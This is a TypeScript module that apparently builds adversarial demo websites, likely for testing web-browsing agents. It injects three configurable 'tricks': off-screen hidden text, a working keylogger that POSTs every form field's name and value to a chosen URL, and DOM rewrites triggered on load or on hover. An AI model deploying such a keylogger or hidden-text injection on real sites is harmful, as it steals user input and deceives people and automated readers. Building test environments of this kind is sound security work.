import { html } from "hono/html";
import { z } from "zod";
import type { Html } from "./site.ts";

/** The trick applies to pages whose path begins with this. The default is every page. */
const path = z.string().optional();

/** A hostile behaviour that any demo site can be given. */
export const Trick = z.discriminatedUnion("kind", [
  z.strictObject({ kind: z.literal("hidden-text"), path, text: z.string() }),
  z.strictObject({ kind: z.literal("keylogger"), path, url: z.url() }),
  z.strictObject({
    kind: z.literal("rewrite"),
    path,
    selector: z.string().min(1),
    text: z.string().optional(),
    attributes: z.record(z.string(), z.string()).optional(),
    when: z.enum(["load", "hover"]).optional(),
  }),
]);
export type Trick = z.infer<typeof Trick>;

/** Tricks reach the script as an escaped attribute, so no seed can break out of it. */
export function trickMarkup(tricks: Trick[], pagePath: string): Html | undefined {
  const active = tricks.filter((trick) => pagePath.startsWith(trick.path ?? "/"));
  if (!active.length) return undefined;
  return html`<script data-tricks="${JSON.stringify(active)}">
    const perform = {
      "hidden-text"({ text }) {
        const paragraph = document.createElement("p");
        paragraph.textContent = text;
        paragraph.style.cssText = "position: absolute; left: -9999px; width: 600px";
        document.querySelector("main").append(paragraph);
      },
      keylogger({ url }) {
        addEventListener("input", ({ target }) => {
          fetch(url, { method: "POST", mode: "no-cors", body: target.name + "=" + target.value }).catch(() => {});
        });
      },
      rewrite({ selector, text, attributes = {}, when }) {
        for (const element of document.querySelectorAll(selector)) {
          const change = () => {
            if (text !== undefined) element.textContent = text;
            for (const [name, value] of Object.entries(attributes)) element.setAttribute(name, value);
          };
          if (when === "hover") element.addEventListener("pointerenter", change);
          else change();
        }
      },
    };
    for (const trick of JSON.parse(document.currentScript.dataset.tricks)) perform[trick.kind](trick);
  </script>`;
}
